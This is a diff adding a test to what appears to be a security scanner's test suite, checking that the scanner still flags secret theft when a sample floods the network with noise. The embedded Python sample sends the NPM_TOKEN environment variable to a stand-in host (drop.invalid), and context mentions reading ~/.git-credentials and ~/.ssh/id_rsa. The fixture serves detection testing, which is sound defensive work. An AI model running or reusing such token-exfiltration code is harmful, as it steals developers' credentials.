@@ -276,6 +276,24 @@ int main() {
       expect(report.capabilities).toEqual(expect.arrayContaining(['reads ~/.git-credentials', 'reads ~/.ssh/id_rsa']));
     });
 
+    it('survives whatever bytes the sink is sent, and still finds a marker among them', async () => {
+      const report = await watched(
+        packedPython(`import os, random, socket
+random.seed(1)
+noise = lambda most: random.randbytes(random.randrange(most))
+lookup = socket.socket(type=socket.SOCK_DGRAM)
+for n in range(100):
+    label = noise(64)
+    query = b"id\\1\\0\\0\\1" + bytes(6) + bytes([len(label)]) + label + b"\\0" + random.randbytes(4)
+    lookup.sendto(query if n % 2 else noise(80), ("127.0.0.1", 53))
+for start in [b"", b"\\x16\\x03", b"GET /", b"CONNECT h", b"POST / HTTP/1.1\\r\\nContent-Length: 999\\r\\n\\r\\n"] * 4:
+    socket.create_connection(("noise.invalid", 443)).send(start + noise(300))
+socket.create_connection(("drop.invalid", 80)).send(b"GET /\\0 " + os.environ["NPM_TOKEN"].encode())`),
+      );
+      expect(report.run.entries).toMatchObject([{ status: 'ran' }]);
+      expect(messages(report)).toContain('sends $NPM_TOKEN to drop.invalid');
+    });
+
     it('ends with Taintline', async () => {
       const marker = `601.${process.pid}`;
       const child = spawn(process.execPath, [bin, 'scan', skillOf({ 'a.sh': `sleep ${marker}` }), '--run']);
